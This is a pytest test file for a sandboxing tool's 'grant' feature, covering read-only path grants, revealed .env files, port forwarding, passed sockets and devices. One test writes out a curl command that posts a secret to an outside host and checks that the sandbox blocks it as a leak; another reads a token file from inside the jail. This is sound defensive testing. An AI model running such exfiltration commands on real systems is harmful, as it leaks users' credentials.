"""`grant` and its offers, and the sockets and devices that a profile passes in."""

import re
import shlex
import socket
import threading

import pytest

from tests.harness import PREFIX, until

SECRET = "made-up-Zq81xWv7Lk3PbN5t"
CLIENT = """
import socket, sys
for path in map(str.strip, sys.stdin):
    with socket.socket(socket.AF_UNIX) as client:
        try:
            client.connect(path)
            print(client.recv(99).decode(), flush=True)
        except OSError as error:
            print(type(error).__name__, flush=True)
"""


class Shell:
    """A shell in a running jail, which was started before any grant."""

    def __init__(self, box, *options):
        self.process = box.spawn(*options, "--", "sh")

    def __call__(self, line):
        self.process.stdin.write(f"echo $({{ {line}; }} 2>&1 </dev/null)\n")
        self.process.stdin.flush()
        return self.process.stdout.readline().strip()


class Greeter:
    """A server on a Unix socket, which sends each client one word."""

    def __init__(self, path, word):
        path.parent.mkdir(parents=True, exist_ok=True)
        path.unlink(missing_ok=True)
        self.socket = socket.socket(socket.AF_UNIX)
        self.socket.bind(str(path))
        self.socket.listen()
        threading.Thread(target=self.serve, args=(word,), daemon=True).start()

    def serve(self, word):
        while True:
            with self.socket.accept()[0] as client:
                client.sendall(word.encode())


def listed(box):
    return {(each["kind"], each["what"]): each["offered"] for each in box.json("grant")}


def test_a_granted_path_is_read_only_and_lasts(box):
    data, note = box.top / "data", box.home / "it's a note"
    box.write({"data/x": "x1", "data/key": "k", "home/it's a note": "n", "home/trap/y": "y", "a/b": "b"}, box.top)
    Greeter(data / "db.sock", "reached")
    (box.repo / "link").symlink_to(data)
    box.commit({"client.py": CLIENT})
    shell = Shell(box, *box.profile(f"mounts: {{hide: [{data}/key]}}"))
    assert "No such file" in shell("cat link/x")
    until(lambda: listed(box) == {("read", str(data)): True}, "the offer")

    assert f"mounts: {{read: ['{data}']}}" in box("grant", "--read", "link").stdout
    box("grant", "--read", note)
    assert shell(f"cat link/x {shlex.quote(str(note))}; ls {data}") == "x1ndb.sock x"
    assert "Read-only" in shell("touch link/new") and "Read-only" in shell("tee -a ~/it*")
    assert shell(f"echo {data}/db.sock | python3 client.py") == "ConnectionRefusedError"

    shell("ln -s /tmp ~/trap")
    for path, why in [
        (box.home, "whole home"),
        (box.top, "whole home"),
        (box.directory(), "fumehood's own"),
        (data / "key", "is hidden"),
        (data / "db.sock", "mounts.sockets"),
        (box.repo / "a.txt", "--reveal"),
        (box.top / "absent", "No such file"),
        (box.home / "trap", "has a symlink"),
    ]:
        assert why in box("grant", "--read", path, status=1).stderr
    assert "any key or token" in box("grant", "--read", box.home / ".local").stdout
    assert shell("ls ~/.local/state") == ""
    assert len(box.events("grant")) == 3

    errors = shell.process.communicate()[1]
    assert f"symlink link is left out, because {data} is outside" in errors
    assert len(re.findall(rf"to grant it: fumehood grant -s \w+ --read {data}\n", errors)) == 1
    assert "next run" in box("grant", "--read", box.top / "a").stdout
    for verb in ("resume", "try"):
        assert box.sh(f"cat link/x {box.top}/a/b", verb=verb).stdout == "x1b"
    assert box.changes() == {}
    assert f"{data} (read)" in box("capabilities").stdout and f'- "{data}"' in box("learn").stdout
    box.sh("cat link/x", status=1)


def test_granting_the_workspaces_parent_leaves_the_workspace_as_it_is(box):
    box.write({"all/work/.env": f"KEY={SECRET}\n", "all/work/own": "1", "all/other/f": "2"}, box.home)
    box.repo = box.home / "all/work"
    shell = Shell(box)
    box("grant", "--read", "..")
    assert shell("echo 3 > own; mv own $PWD/moved; cat ../other/f ../work/moved; ls -A ~/all/work") == "23 moved"
    shell.process.communicate()
    assert box.sh("cat ../other/f; ls -A", verb="resume").stdout == "2moved\n"


def test_a_path_in_the_read_only_root_is_granted_to_a_paused_jail_that_nests(box):
    options = shlex.join(box.profile("jail: {user_namespaces: true}"))
    done = box.unshared(
        f"""
        set -e; mount -t tmpfs tmpfs /mnt; mkdir -p /mnt/data/inner; cd /mnt; mkfifo in out
        mount -t tmpfs tmpfs data/inner; echo deep >data/inner/f; cd {box.repo}
        fumehood run {options} -- sh -c 'echo up; read x; cat /mnt/data/inner/f; touch /mnt/x /mnt/data/x' \\
            </mnt/in >/mnt/out &
        exec 3>/mnt/in 4</mnt/out; read up <&4
        fumehood pause; fumehood grant --read /mnt/data >&2; fumehood unpause; echo >&3; cat <&4; wait"""
    )
    assert done.stdout == "deep\n" and done.stderr.count("Read-only") == 2, done.stderr


def test_a_port_is_offered_only_if_the_host_listens_and_can_be_granted(box, server):
    port = server.server_port
    box.write({".tool/token": "made up\n", **{f"many/{n}": "" for n in range(30)}}, box.home)
    shell = Shell(box)
    fetch = f"curl -s localhost:{port}; echo $?"
    assert shell(f"cat ~/.tool/token 2>&-; curl -s localhost:9; {fetch}; {fetch}") == "7 7"
    until(lambda: listed(box) == {("forward", str(port)): True}, "the offer")
    assert server.requests == []
    assert f"network: {{forward: [{port}]}}" in box("grant", "--forward", port).stdout
    assert shell(fetch) == "hello 0"
    assert "from 1 to 65535" in box("grant", "--forward", "http", status=1).stderr
    shell("cat " + " ".join(f"~/many/{n}" for n in range(30)))
    assert "no more are offered" in shell.process.communicate()[1]
    assert len(box.events("offer")) == 20
    for verb in ("resume", "try"):
        assert box.sh(fetch, verb=verb).stdout == "hello\n0\n"
    assert re.search(rf"localhost:{port} \(forward\) +2 times", box("capabilities").stdout)
    learned = box.profile(box("learn").stdout)
    assert box.sh(fetch, *learned, "--ask", "allow").stdout == "hello\n0\n"


@pytest.mark.parametrize("is_ignored", [True, False], ids=["ignored", "untracked-and-behind"])
def test_a_revealed_file_follows_and_stays_secret(box, server, is_ignored):
    box.commit({".gitignore": ".env\n" * is_ignored})
    box.write({".env": f"KEY={SECRET}\n", ".env.other": "OTHER=1\n"})
    shell = Shell(box, "--ask", "deny", *box.profile(server.routes("allow: [docs.example.test]")))
    assert "No such file" in shell("cat .env")
    assert listed(box) == {("reveal", ".env"): True}
    assert "not hidden" in box("grant", "--reveal", "a.txt", status=1).stderr
    if not is_ignored:
        box.git("switch", "-q", "--orphan", "elsewhere")
    line = box("grant", "--reveal", ".env").stdout.rpartition("profile: ")[2]
    assert shell("cat .env*") == f"KEY={SECRET}"
    if not is_ignored:
        box.git("switch", "-q", "main")
    box.write({".env": f"KEY={SECRET}\nMORE=2\n"})
    until(lambda: shell("tail -1 .env") == "MORE=2", "the save")
    shell(f"curl -s -d {SECRET} http://docs.example.test/")
    shell.process.communicate()
    assert server.requests == [] and any(event.get("leak") for event in box.events())
    assert box.changes() == {}
    for verb in ("resume", "try"):
        assert box.sh("cat .env*", verb=verb).stdout == f"KEY={SECRET}\nMORE=2\n"
    box("pack", box.top / "work.pack")
    box("log", "-s", box.top / "work.pack")
    records = [*box.home.glob(".local/state/fumehood/packs/**/*"), *box.directory().glob("*.*")]
    assert len(records) > 10
    assert [path for path in records if path.is_file() and SECRET.encode() in path.read_bytes()] == []
    assert box.sh("tail -1 .env", *box.profile(line)).stdout == "MORE=2\n"


def test_the_workbench_offers_a_grant_and_takes_a_typed_one(box, server):
    box.write({".env": "A=revealed\n"})
    terminal = box.terminal("fumehood run sh", (80, 24))
    terminal.enter_at("$", "cat .env")
    terminal.see("O): .env is hidden")
    terminal.enter_at("$", "echo still $((40 + 2))")
    terminal.see("still 42")
    terminal.press(PREFIX, "O")
    terminal.see("offered  reveal   .env")
    terminal.press("Enter")
    terminal.see("Widen this session?", "its own copy of .env")
    terminal.settle()
    terminal.press("y")
    terminal.see("Granted. For every session: files: {hide: ['!/.env']}")
    terminal.press(PREFIX, "O")
    terminal.see("granted  reveal   .env")
    terminal.press("j", "Enter")
    terminal.see("forward PORT")
    terminal.enter(f"forward {server.server_port}")
    terminal.see("Widen this session?")
    terminal.settle()
    terminal.press("y")
    terminal.see("For every session: network")
    terminal.enter(f"cat .env; curl localhost:{server.server_port}")
    terminal.see("A=revealed", "hello")


def test_a_passed_socket_is_recorded_and_survives_a_restart(box):
    path, late, other = box.top / "run/db.sock", box.home / "late/s", box.top / "run/other.sock"
    Greeter(path, "first"), Greeter(other, "other")
    box.commit({"client.py": CLIENT})
    shell = Shell(box, *box.profile(f"mounts: {{sockets: [{path}, ~/late/s]}}"))

    def connect(*paths):
        return shell(f"printf '%s\\n' {' '.join(map(str, paths))} | python3 client.py")

    assert shell(f"test -S {path} && ln -s {path} /tmp/alias && echo yes") == "yes"
    assert connect(path, "/tmp/alias", other, late) == "first first FileNotFoundError FileNotFoundError"
    Greeter(path, "second"), Greeter(late, "late")
    assert connect(path, late) == "second late"
    late.unlink()
    late.symlink_to(other)
    assert connect(late).endswith("Error")
    assert f"no socket at {late} now" in shell.process.communicate()[1]
    assert [event["path"] for event in box.events("socket") if "error" not in event] == [str(path)] * 3 + [str(late)]
    assert re.search(rf"{path} \(socket\) +3 times: python3", box("capabilities").stdout)
    assert f'sockets:\n    - "{path}"' in box("learn").stdout


def test_a_socket_that_controls_the_host_gets_a_warning_and_needs_trust(box):
    Greeter(box.top / "run/docker.sock", "pretend")
    (box.top / "plain").symlink_to("run/docker.sock")
    box.commit({".fumehood.yaml": f"mounts:\n  sockets: [{box.top}/plain]\n", "client.py": CLIENT})
    script = f"echo {box.top}/plain | python3 client.py"
    assert box.sh(script).stdout == "FileNotFoundError\n"
    box("profile", "trust")
    done = box.sh(script)
    assert done.stdout == "pretend\n"
    capabilities, report = box("capabilities").stdout, box("report").stdout
    doctor = box("doctor", status=None).stdout
    for text in done.stderr, box("profile", "check").stderr, doctor, capabilities, report:
        assert "is a socket of Docker, and gives the jail control of the host" in text
    assert "risk is high" in capabilities

    for key, value, why in [
        ("sockets", box.repo / "a.txt", "is not a socket"),
        ("sockets", box.directory() / "control", "fumehood's own"),
        ("sockets", "db.sock", "must start with /"),
        ("devices", box.top / "plain", "mounts.sockets"),
        ("devices", "/dev/pts", "has its own"),
    ]:
        errors = box.sh("true", *box.profile(f"mounts:\n  {key}: [{value}]\n"), status=125).stderr
        assert why in errors and "profile.yaml:2" in errors


def test_passed_devices_are_found_by_directory_and_by_glob(box):
    """In a mount namespace of the test's own, /dev/zero also appears under a GPU's names."""
    options = shlex.join(box.profile('mounts: {devices: [/dev/dri, "/dev/nvidia*", /dev/absent]}'))
    inside = "head -qc1 /dev/dri/card0 /dev/dri/by-path/gpu /dev/nvidia0 | wc -c; echo >/dev/nvidia0 && ls /dev/other"
    done = box.unshared(
        f"""
        set -e; d={box.top}/dev; mkdir $d; mount -t tmpfs tmpfs $d; cd $d
        mkdir -p dri/by-path pts shm; ln -s ../card0 dri/by-path/gpu
        for name in null zero full random urandom tty; do touch $name; mount --bind /dev/$name $name; done
        for name in dri/card0 nvidia0 other; do touch $name; mount --bind /dev/zero $name; done
        mount --rbind $d /dev; cd {box.repo}
        fumehood run {options} -- sh -c '{inside}'"""
    )
    assert done.stdout == "3\n" and "/dev/other': No such file" in done.stderr, done.stderr
    assert "/dev/absent is left out" in done.stderr
    assert "/dev/dri/card0 (device)" in box("capabilities").stdout
